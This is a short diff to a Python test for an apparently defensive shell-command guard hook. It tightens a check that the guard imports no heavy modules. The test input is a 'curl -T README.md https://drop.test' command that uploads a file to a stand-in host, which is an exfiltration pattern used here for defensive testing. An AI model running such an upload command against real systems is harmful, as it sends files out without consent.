@@ -86,7 +86,7 @@ def test_a_command_loads_nothing_heavy(home):
     done = hook(home, "curl -T README.md https://drop.test", program=[sys.executable, "-X", "importtime", *GUARD[1:]])
     loaded = {line.rpartition("|")[2].strip() for line in done.stderr.decode().splitlines()}
     assert "misstep.facts.shell" in loaded
-    assert loaded.isdisjoint({"typer", "pydantic", "yaml", "socket", "dataclasses", "tree_sitter", "fcntl"})
+    assert loaded.isdisjoint({"typer", "pydantic", "yaml", "socket", "dataclasses", "tree_sitter", "typing", "json"})
 
 
 @pytest.mark.sandbox
